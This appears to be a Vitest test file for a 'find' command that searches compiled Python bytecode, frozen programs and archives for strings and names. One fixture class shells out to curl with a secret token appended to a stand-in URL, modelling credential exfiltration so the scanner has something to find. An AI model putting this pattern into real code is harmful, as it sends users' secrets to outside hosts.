import { zipSync } from "fflate";
import { expect, test } from "vitest";
import { writeMarshal, writePyc } from "../../src/index.js";
import { frozenProgram, pyzArchive } from "../support/archives.js";
import { pyckit, scratch } from "../support/cli.js";
import { availableVersions, nativeVersions, runtimeFor } from "../support/pythons.js";

const python = nativeVersions.findLast((name) => name !== "2.7") ?? availableVersions.at(-1);
const runtime = await runtimeFor(python);
const CLIENT = `import os
class Client:
    def fetch(self, token):
        os.system("curl https://example.test/\\x1b[2J" + token)
        return b"https://backup.test"
`;
const client = await runtime.compile(CLIENT);
const main = await runtime.compile("from shop.client import Client\nClient().fetch(token='secret')\n");
const six = await runtime.compile("token = 1\n");

const folder = () =>
  scratch({
    "app.exe": frozenProgram(python, [
      ["s", "main", writeMarshal(main, python)],
      [
        "z",
        "PYZ.pyz",
        pyzArchive(main.version, { "shop.client": writeMarshal(client, python), six: writeMarshal(six, python) }),
      ],
    ]),
    "shop/__pycache__/__init__.cpython-312.pyc": writePyc({ code: six }),
    "shop/__pycache__/client.cpython-312.pyc": writePyc({ code: client }),
    "cut.zip": zipSync({ "bad.pyc": writePyc({ code: main }).slice(0, 40), "good.pyc": writePyc({ code: six }) }),
  });
const find = (...args: string[]) => pyckit(["find", ...args], { cwd: folder() });

test("names each match's module, function and line, and keeps strings as text", () => {
  expect(find("https?://", "app.exe")).toMatchObject({
    status: 0,
    stdout: `shop.client:4: Client.fetch: string 'curl https://example.test/\\x1b[2J'
shop.client:5: Client.fetch: bytes b'https://backup.test'
`,
  });
  expect(find("-w", "os.system", "shop").stdout).toBe("shop.client:4: Client.fetch: read os.system\n");
});

test("prints a line of JSON for each module", () => {
  const records = find("-i", "^TOKEN$", "app.exe", "--own", "--json").records();
  const brief = ({ module, matches }) => [module, matches.map((it) => `${it.kind} ${it.function}:${it.line}`)];
  expect(records.map(brief)).toEqual([
    ["main", ["keyword <module>:2"]],
    ["shop.client", ["parameter Client.fetch:3", "read Client.fetch:4"]],
  ]);
  expect(records[1].file).toBe("app.exe/PYZ.pyz/shop/client.pyc");
});

test("the status is 1 for no match or a bad file among others, and 2 for bad usage or input", () => {
  expect(find("token", "app.exe", "--strings")).toMatchObject({ status: 1, stdout: "", stderr: "" });
  expect(find("token", "cut.zip")).toMatchObject({
    status: 1,
    stdout: "good:1: <module>: write token\n",
    stderr: expect.stringContaining("bad.pyc"),
  });
  expect(find("fetch(", "app.exe")).toMatchObject({
    status: 2,
    stderr: expect.stringContaining("-F looks for it as it is"),
  });
  expect(find("token", "absent.pyc").status).toBe(2);
  expect(find("token").status).toBe(2);
});
